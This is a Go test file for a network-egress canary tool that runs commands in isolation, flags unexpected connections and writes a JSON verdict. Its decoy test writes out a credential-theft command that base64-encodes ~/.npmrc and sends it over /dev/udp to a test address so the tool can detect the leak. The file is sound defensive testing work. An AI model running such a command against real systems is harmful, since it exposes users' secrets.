package main

import (
	"bufio"
	"encoding/json"
	"errors"
	"fmt"
	"io"
	"net"
	"net/http"
	"os"
	"os/exec"
	"path/filepath"
	"runtime"
	"slices"
	"strings"
	"syscall"
	"testing"
	"time"
	"unsafe"

	"golang.org/x/sys/unix"

	"github.com/zerotelemetry/zerotelemetry/canary"
	"github.com/zerotelemetry/zerotelemetry/internal/testenv/nstest"
)

// The test binary plays the part that its first argument names.
func TestMain(m *testing.M) {
	switch args := append(os.Args[1:], ""); args[0] {
	case "run", "optout":
		main()
	case "dial":
		_, err := net.Dial(args[1], args[2])
		fmt.Println("connected:", err == nil)
	case "daemon":
		l, _ := net.Listen("unix", args[1])
		defer l.Close()
		cmd := exec.Command(os.Args[3], os.Args[4:]...)
		cmd.Stdout, cmd.Stderr = os.Stdout, os.Stderr
		_ = cmd.Run()
	case "listen":
		fmt.Println(http.ListenAndServe(args[1], nil))
	case "deny":
		denyAndExec(args[1], os.Args[3:])
	default:
		// A misspelt part must not run the tests, which would start it again.
		if args[0] != "" && args[0][0] != '-' {
			panic("no such part: " + args[0])
		}
		nstest.Main(m)
	}
}

// denyAndExec runs args under a filter like a container's.
func denyAndExec(what string, args []string) {
	rule := map[string][2]uint32{"userns": {unix.SYS_CLONE, unix.CLONE_NEWUSER}, "reading": {unix.SYS_PROCESS_VM_READV, ^uint32(0)}}[what]
	filter := []unix.SockFilter{
		{Code: unix.BPF_LD | unix.BPF_ABS},
		{Code: unix.BPF_JMP | unix.BPF_JEQ, K: rule[0], Jf: 3},
		{Code: unix.BPF_LD | unix.BPF_ABS, K: 16}, // the first argument
		{Code: unix.BPF_JMP | unix.BPF_JSET, K: rule[1], Jf: 1},
		{Code: unix.BPF_RET, K: unix.SECCOMP_RET_ERRNO | uint32(unix.EPERM)},
		{Code: unix.BPF_RET, K: unix.SECCOMP_RET_ALLOW},
	}
	runtime.LockOSThread()
	_ = unix.Prctl(unix.PR_SET_NO_NEW_PRIVS, 1, 0, 0, 0)
	program := unix.SockFprog{Len: uint16(len(filter)), Filter: &filter[0]}
	if _, _, errno := unix.Syscall(unix.SYS_SECCOMP, unix.SECCOMP_SET_MODE_FILTER, 0, uintptr(unsafe.Pointer(&program))); errno != 0 {
		panic(errno)
	}
	panic(syscall.Exec(args[0], args, os.Environ()))
}

var self, _ = os.Executable()

// A session is one run of the command, in a directory of its own.
type session struct {
	*testing.T
	*exec.Cmd
	output *bufio.Reader
	errors strings.Builder
}

func zerocanary(args ...string) []string {
	return append([]string{self, "run", "-o", "artifact.json"}, args...)
}

func prepare(t *testing.T, args []string, files ...string) *session {
	nstest.Require(t)
	s := &session{T: t, Cmd: exec.Command(args[0], args[1:]...)}
	s.Dir, s.Stderr = t.TempDir(), &s.errors
	s.SysProcAttr = &syscall.SysProcAttr{Setpgid: true}
	for pair := range slices.Chunk(files, 2) {
		path := filepath.Join(s.Dir, pair[0])
		if err := errors.Join(os.MkdirAll(filepath.Dir(path), 0o700), os.WriteFile(path, []byte(pair[1]), 0o600)); err != nil {
			t.Fatal(err)
		}
	}
	return s
}

func (s *session) start() *session {
	stdout, _ := s.StdoutPipe()
	s.output = bufio.NewReader(stdout)
	if err := s.Start(); err != nil {
		s.Fatal(err)
	}
	watchdog := time.AfterFunc(3*time.Minute, func() { s.Process.Kill() })
	s.Cleanup(func() { watchdog.Reset(0) })
	return s
}

func (s *session) await(line string) {
	s.Helper()
	if got, _ := s.output.ReadString('\n'); got != line+"\n" {
		s.Fatalf("the command wrote %q, want %q", got, line)
	}
}

// finish checks the exit code, the rest of the output and parts of the summary.
func (s *session) finish(code int, output string, summary ...string) (artifact canary.Artifact) {
	s.Helper()
	got, _ := io.ReadAll(s.output)
	s.Wait()
	missing := slices.ContainsFunc(summary, func(part string) bool { return !strings.Contains(s.errors.String(), part) })
	if s.ProcessState.ExitCode() != code || string(got) != output || missing {
		s.Fatalf("%v with %q, want %d with %q and %q in:\n%s", s.ProcessState, got, code, output, summary, &s.errors)
	}
	document, _ := os.ReadFile(filepath.Join(s.Dir, "artifact.json"))
	if err := json.Unmarshal(document, &artifact); err != nil {
		s.Fatal(err)
	}
	return artifact
}

func TestStreamsPassThrough(t *testing.T) {
	s := prepare(t, zerocanary("-q", "--", "sh", "-c", "cat; cat <&3; echo err >&2"), "three", "three\n")
	three, _ := os.Open(filepath.Join(s.Dir, "three"))
	defer three.Close()
	s.Stdin, s.ExtraFiles = strings.NewReader("in\n"), []*os.File{three}
	if a := s.start().finish(0, "in\nthree\n"); a.Verdict != canary.Pass || s.errors.String() != "err\n" {
		t.Errorf("%s, with %q", a.Verdict, &s.errors)
	}
}

func TestInheritedSocketStaysOutside(t *testing.T) {
	s := prepare(t, zerocanary("--", "sh", "-c", "test ! -e /proc/self/fd/3"))
	conn, err := net.Dial("udp", nstest.IPv4+":9")
	if err != nil {
		t.Fatal(err)
	}
	defer conn.Close()
	socket, _ := conn.(*net.UDPConn).File()
	defer socket.Close()
	s.ExtraFiles = []*os.File{socket}
	s.start().finish(0, "")
}

func TestTerminalAndUnset(t *testing.T) {
	t.Setenv("CI", "true")
	s := prepare(t, zerocanary("-tty", "-unset", "CI,OTHER", "--", "sh", "-c", `test -t 1 && echo "${CI-unset}" >/dev/tty`))
	s.start().finish(0, "unset\r\n")
}

func TestTerminalInputStaysEnded(t *testing.T) {
	s := prepare(t, zerocanary("-tty", "--", "sh", "-c", `read a; read b; read c; read d; read e; echo " $a,$b,$e."`))
	s.Stdin = strings.NewReader("one\ntwo")
	s.start().finish(0, "one\r\ntwo one,two,.\r\n") // the terminal echoes
}

func TestTools(t *testing.T) {
	s := prepare(t, zerocanary("-tools", "tools.txt", "--", self, "dial"),
		"tools.txt", "# every subcommand\nlocal: tcp localhost:1\ntcp updates.test:443\nsync: udp sync.test:8125\n",
		".zerotelemetry.yaml", "allow:\n  - host: updates.test\n    reason: asked for\n")
	a := s.start().finish(3, "connected: false\nconnected: false\nconnected: true\n",
		"zerocanary: allowed: [tcp updates.test:443] tcp updates.test:443 by ",
		"zerocanary: violation: [sync] udp sync.test:8125 by ",
		"zerocanary: fail: 1 violation (sync.test:8125)\n")
	if !slices.Equal(a.CoveredTools, []string{"local", "tcp updates.test:443", "sync"}) || len(a.DialAttempts) != 2 || a.Violations[0].Tool != "sync" {
		t.Errorf("artifact = %+v", a)
	}
}

func TestDecoys(t *testing.T) {
	s := prepare(t, zerocanary("-decoys", "--", "bash", "-c", "base64 ~/.npmrc >/dev/udp/"+nstest.IPv4+"/8125"))
	s.start().finish(3, "", "leak: ~/.npmrc to 192.0.2.1:8125 (datagram, base64)")
}

func TestBadConfigRunsNothing(t *testing.T) {
	s := prepare(t, zerocanary("--", "echo", "ran"), ".zerotelemetry.yaml", "alow: []\n", "artifact.json", `{"verdict": "pass"}`)
	if a := s.start().finish(1, "", ".zerotelemetry.yaml:1"); a.Verdict != canary.Error {
		t.Errorf("verdict = %s", a.Verdict)
	}
}

func TestTimeout(t *testing.T) {
	prepare(t, zerocanary("-timeout", "100ms", "--", "sleep", "1000")).start().finish(1, "", "error: sleep: ran past the timeout of 100ms")
}

func TestSignalsPassThrough(t *testing.T) {
	const script = `trap 'echo usr1' USR1; trap 'echo term; exit 0' TERM; echo ready; while :; do sleep 0.02; done`
	s := prepare(t, zerocanary("--", "sh", "-c", script)).start()
	s.await("ready")
	s.Process.Signal(unix.SIGUSR1)
	s.await("usr1")
	s.Process.Signal(unix.SIGTERM)
	s.finish(1, "term\n", "error: sh: interrupted")

	s = prepare(t, zerocanary("-tools", "tools", "--", "sh", "-c", script), "tools", "first\nsecond\nthird\n").start()
	s.await("ready")
	unix.Kill(-s.Process.Pid, unix.SIGTERM) // to the whole group, as a terminal does
	if a := s.finish(1, "term\n", "interrupted"); !slices.Equal(a.UncoveredTools, []string{"second", "third"}) {
		t.Errorf("uncovered = %v", a.UncoveredTools)
	}
}

func TestControlCOnTheTerminalIsNoPass(t *testing.T) {
	s := prepare(t, zerocanary("-tty", "--", "sh", "-c", `trap 'exit 0' INT; stty -echo; echo ready; while :; do sleep 0.02; done`))
	keys, _ := s.StdinPipe()
	s.start().await("ready\r")
	io.WriteString(keys, "\x03")
	s.finish(1, "", "interrupted from the terminal")
}

func TestQuietStillNamesWhatWasEnded(t *testing.T) {
	prepare(t, zerocanary("-q", "-linger", "0", "--", "sh", "-c", "sleep 1000 &")).start().finish(0, "", "zerocanary: ended: ")
}

func TestExpectExit(t *testing.T) {
	prepare(t, zerocanary("-expect-exit", "6,7", "--", "sh", "-c", "exit 7")).start().finish(0, "", "note: exit status 7 was accepted")
	prepare(t, zerocanary("-expect-exit", "7", "--", "sh", "-c", "exit 8")).start().finish(1, "", "exit status 8")
	prepare(t, zerocanary("-expect-exit", "7", "--", "bash", "-c", ": >/dev/udp/a.test/1; exit 7")).start().finish(3, "", "violation: udp a.test:1")
}

func TestKilledCanaryLeavesNothingRunning(t *testing.T) {
	s := prepare(t, zerocanary("--", "sh", "-c", "setsid sleep 1000 & echo ready; exec sleep 1000"), "artifact.json", `{"verdict": "pass"}`).start()
	s.await("ready")
	s.Process.Kill()
	// The output ends only when every process that holds it has.
	if a := s.finish(-1, ""); a.Verdict != canary.Error {
		t.Errorf("the earlier artifact survived: %+v", a)
	}
}

func TestNoIsolationMeansNoRun(t *testing.T) {
	nstest.Require(t)
	command := zerocanary("--", "echo", "ran")
	for cure, args := range map[string][]string{
		"max_user_namespaces":               nstest.WithoutNamespaces(t, command...),
		"--security-opt seccomp=unconfined": append([]string{self, "deny", "userns"}, command...),
		"did not see the control attempt":   append([]string{self, "deny", "reading"}, command...),
		"already runs under a canary":       append([]string{self, "run", "--"}, command...),
	} {
		if a := prepare(t, args).start().finish(1, "", "no-isolation: ", cure); a.Verdict != canary.NoIsolation || a.Isolation != "none" {
			t.Errorf("%s: artifact = %+v", cure, a)
		}
	}
}

// The daemons are stand-ins, on a /run that only this test sees.
func TestResolverDaemonsAreOutOfReach(t *testing.T) {
	nstest.RequireProgram(t, "unshare")
	for socket, verdict := range map[string]canary.Verdict{"/run/systemd/resolve/io.systemd.Resolve": canary.Fail, "/run/nscd/socket": canary.Pass} {
		const script = `mount -t tmpfs tmpfs /run && mkdir -p "${1%/*}" && exec "$0" daemon "$@"`
		args := slices.Concat([]string{"unshare", "-Urm", "sh", "-c", script, self, socket}, zerocanary("--", self, "dial", "unix", socket))
		if a := prepare(t, args).start().finish(0, "connected: false\n"); a.Verdict != verdict {
			t.Errorf("%s: %v", socket, &a)
		}
	}
}

func TestAsGoTestExec(t *testing.T) {
	const test = "package p\nimport (\"net\"; \"testing\")\nfunc TestQuiet(*testing.T) {}\nfunc TestLoud(*testing.T) { net.Dial(\"tcp\", \"loud.test:80\") }\n"
	for name, want := range map[string]canary.Verdict{"Quiet": canary.Pass, "Loud": canary.Fail} {
		s := prepare(t, []string{"go", "test", "-vet=off", "-run", name, "-exec", strings.Join(zerocanary("--"), " ")}, "go.mod", "module p\ngo 1.26\n", "p_test.go", test)
		s.Stderr = nil
		out, err := s.CombinedOutput()
		if (err == nil) != (want == canary.Pass) || !strings.Contains(string(out), "zerocanary: "+string(want)) {
			t.Errorf("%s: %v\n%s", name, err, out)
		}
	}
}
